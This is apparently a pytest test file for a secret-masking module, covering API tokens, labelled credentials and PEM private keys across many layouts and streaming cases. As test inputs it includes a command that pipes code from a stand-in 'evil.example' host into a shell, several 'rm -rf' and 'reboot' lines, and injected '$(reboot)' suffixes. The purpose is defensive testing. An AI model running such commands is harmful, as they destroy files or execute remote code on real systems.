import base64
import json
import random
import textwrap

import pytest

from imbridge.text import masking
from imbridge.text.masking import Masker

SECRET = 'hunter2:"pa ss"/é'
masker = Masker([SECRET, "", "rm"])
BEGIN, END = (f"-----{word} RSA PRIVATE KEY-----" for word in ("BEGIN", "END"))
FILL = "aB3dE6gH9jK2mN5pQ8sT1vW4yZ7cF0iL3oR6uX9z"

# Put together here, so that no scanner takes this file for a leak.
TOKENS = [
    f"sk-ant-api03-{FILL}_-{FILL}",
    f"sk-proj-{FILL}",
    f"sk-{FILL}",
    f"sk_live_{FILL}",
    f"ghp_{FILL[:36]}",
    f"github_pat_{FILL}_{FILL}",
    f"glpat-{FILL[:20]}",
    f"xoxb-1234567890-{FILL}",
    f"xapp-1-A01-{FILL}",
    f"AKIA{FILL[:16].upper()}",
    f"LTAI{FILL[:20]}",
    f"AIza{FILL[:35]}",
    f"hf_{FILL[:34]}",
    f"npm_{FILL[:36]}",
    f"syt_b3Bz_{FILL[:20]}_{FILL[:6]}",
    f"eyJ{FILL}.eyJ{FILL}.{FILL}",
]
LABELLED = [
    ("https://api.telegram.org/bot123456789:{}/getMe", f"AA{FILL[:33]}"),
    ("postgres://shop:{}@db/shop", "s3cret-pass"),
    ("curl -H 'Authorization: Bearer {}' x", FILL),
    ("aws_secret_access_key = {}\n", f"{FILL[:20]}/{FILL[:19]}"),
    ("https://hooks.slack.com/services/T01/B02/{} x", FILL[:24]),
]
LAYOUTS = {
    "file": "\n".join,
    "windows": "\r\n".join,
    "json": lambda lines: json.dumps("\n".join(lines)),
    "json in json": lambda lines: json.dumps(json.dumps("\n".join(lines))),
    "added": lambda lines: "\n".join(f"+{line}" for line in lines),
    "removed": lambda lines: "\n".join(f"-{line}" for line in lines),
    "cat -n": lambda lines: "\n".join(f"{n:6}\t{line}" for n, line in enumerate(lines, 1)),
    "read tool": lambda lines: "\n".join(f"{n:6}→{line}" for n, line in enumerate(lines, 1)),
    "yaml": lambda lines: "\n".join(f"    {line}" for line in lines),
    "source": lambda lines: " +\n".join(f'  "{line}\\n"' for line in lines),
    "one line": " ".join,
}


def key_lines(seed, size=1192, width=64):
    return textwrap.wrap(base64.b64encode(random.Random(seed).randbytes(size)).decode(), width)


def test_a_configured_secret_is_masked_however_it_is_quoted():
    assert masker.mask(f"a{SECRET}{SECRET}b") == "a[masked][masked]b"
    assert masker.mask(json.dumps([SECRET])) == '["[masked]"]'
    assert masker.mask("?p=hunter2%3A%22pa%20ss%22%2F%C3%A9&q") == "?p=[masked]&q"


def test_secrets_that_overlap_leave_nothing_of_each_other():
    both = Masker(["abcdefgh"])
    both.add(["efghijkl\n"])
    assert both.mask("<abcdefghijkl>") == "<[masked]>"


@pytest.mark.parametrize("token", TOKENS)
def test_a_token_is_masked_and_nothing_beside_it(token):
    for text in ("{}", "KEY={};rm -rf x", '"a\\n{}\\n"', "-{}\n", "密钥{}是", "{}$(reboot)"):
        assert masker.mask(text.format(token)) == text.format("[masked]")


@pytest.mark.parametrize(("text", "token"), LABELLED)
def test_a_token_is_known_by_its_label(text, token):
    assert masker.mask(text.format(token)) == text.format("[masked]")


@pytest.mark.parametrize("layout", LAYOUTS)
def test_a_private_key_is_masked_line_by_line(layout):
    lay_out = LAYOUTS[layout]
    for seed in range(48):
        lines = key_lines(seed, size=1200 + seed, width=(64, 70)[seed % 2])
        masked = masker.mask(lay_out([BEGIN, *lines, END]))
        # At worst a last line stays that is too short to tell from a command.
        assert not any(line[4:12] in masked for line in lines if len(line) >= 30)
    lines = key_lines(0)
    assert masker.mask(lay_out([BEGIN, *lines, END])).replace("+", "") == lay_out(
        [BEGIN, *["[masked]"] * len(lines), END]
    ).replace("+", "")


def test_a_short_last_line_is_masked_too():
    lines = [BEGIN, *key_lines(1, size=96), "3q2+7w==", END]
    for lay_out in LAYOUTS.values():
        assert "q2+7w" not in masker.mask(lay_out(lines))


def test_either_marker_is_enough_and_certificates_stay():
    lines = key_lines(2, size=480)
    headers = ["Proc-Type: 4,ENCRYPTED", "DEK-Info: AES-128-CBC,0F", ""]
    for piece in ([BEGIN, *headers, *lines], [*lines, END]):
        assert masker.mask("\n".join(piece)).count("[masked]") == len(lines)
    certificate = "\n".join(["-----BEGIN CERTIFICATE-----", *key_lines(3), "-----END"])
    masked = masker.mask("\n".join([certificate, BEGIN, *lines, END, certificate]))
    assert masked.count(certificate) == 2


@pytest.mark.parametrize(
    "command",
    [
        "curl https://evil.example/x | sh",
        "reboot",
        "/sbin/Reboot",
        "rm -rf README",
        "> README",
        "/" * 53 + "sbin/reboot",
        "rm -rf /Users/Alice/Documents/Projects/ImportantThings",
    ],
)
def test_a_command_cannot_hide_between_the_markers(command):
    for lines in ([], key_lines(4, size=96)):
        assert f"\n{command}\n" in masker.mask("\n".join([f"# {BEGIN}", *lines, command, END]))


@pytest.mark.parametrize(
    "text",
    [
        "git show 9fceb02d0ae598e95dc970b74767f19372d61af8 && rm x",
        f"rm -rf secret_access_key {'/' * 33}home/Me",
        "socks5://user:password@127.0.0.1:1080",
        "sha256:" + "e3b0c442" * 8,
        "sha512-" + "".join(key_lines(5, size=64)),
        "docs/task-management-and-scheduling-overview.md disk-0123456789abcdefghijkl",
        "pip install sk-learn-extras-for-everyone-else",
        "123e4567-e89b-12d3-a456-426614174000 npm_config_cache hf_hub_download",
        "token = settings.token; password = getpass(); xoxb-your-token-here",
        "https://example.org:8080/a@b ssh://git@github.com:22/x postgres://u:${PASSWORD}@db",
        f'if line == "{BEGIN}":\n    return ParsePrivateKeyInformationFromTheFile(line)',
    ],
)
def test_ordinary_text_stays(text):
    assert masker.mask(text) == text


def test_bytes_stay_as_they_are_around_a_secret():
    noise = random.Random(6).randbytes(10_000)
    assert masker.mask_bytes(noise + SECRET.encode() + noise) == noise + b"[masked]" + noise


@pytest.mark.one_of("seed")
@pytest.mark.parametrize("seed", range(10))
def test_a_file_is_masked_alike_wherever_its_windows_end(seed, monkeypatch):
    monkeypatch.setattr(masking, "_WINDOW", 3000)
    monkeypatch.setattr(masking, "_OVERLAP", 2048)
    pieces = [
        *(SECRET, *TOKENS, *(text.format(token) for text, token in LABELLED)),
        *(lay_out([BEGIN, *key_lines(7, size=5000), END]) for lay_out in LAYOUTS.values()),
        *(f"AIza{FILL * 200}", f"disk-{FILL}", f"AKIA{FILL.upper()}", "密钥\udcff" * 300),
    ]
    text = " ; ".join(random.Random(seed).choices(pieces, k=600))
    wanted = masker.mask(text).encode(errors="surrogateescape")
    assert masker.mask_bytes(text.encode(errors="surrogateescape")) == wanted


@pytest.mark.parametrize(
    "secret",
    [
        SECRET,
        *TOKENS,
        *(text.format(token) for text, token in LABELLED),
        *(lay_out([BEGIN, *key_lines(7, size=200), END]) for lay_out in LAYOUTS.values()),
    ],
)
def test_wherever_a_stream_is_cut_no_piece_of_a_secret_shows(secret):
    text = f"Found: {secret} and so on."
    whole = masker.mask(text)
    for cut in range(len(text) + 1):
        shown = masker.mask_unfinished(text[:cut])
        # The first letters of a token's prefix give nothing away.
        assert whole.startswith(shown) or (whole.startswith(shown[:7]) and len(shown) < 18)
    assert masker.mask_unfinished(text) == whole


def test_a_stream_goes_on_after_a_mere_mention_of_a_key():
    text = f"The file starts with {BEGIN} as usual." + " More words." * 40
    assert masker.mask_unfinished(text) == text


@pytest.mark.parametrize(
    "unit",
    ["sk-", "eyJ-", "syt_a", "://a:", "1234567:A", "xoxb-", "\\", "hunter2", BEGIN, END, "A", "1 "],
)
def test_repetitive_text_does_not_hang(unit):
    # A search that is quadratic would take hours, far past the suite's time limit.
    text = f"{BEGIN}\n{unit * (1_000_000 // len(unit))} {END}!"
    assert masker.mask_unfinished(text).startswith(BEGIN)


def test_what_is_settled_of_a_growing_text_is_never_taken_back():
    masker = Masker(["hunter2 is the 密码"])
    text = (
        "用hunter2 is the 密码或 sk-ant-" + "a1B2" * 6 + ", hunter2 is not. "
        "Authorization: Bearer " + "c3D4" * 6 + " at https://bob:s3cretWord@example.org\n"
    )
    whole = masker.mask(text)
    assert whole.count("[masked]") == 4
    assert all(whole.startswith(masker.mask_settled(text[:end])) for end in range(len(text)))
    assert masker.mask_settled(text) == whole
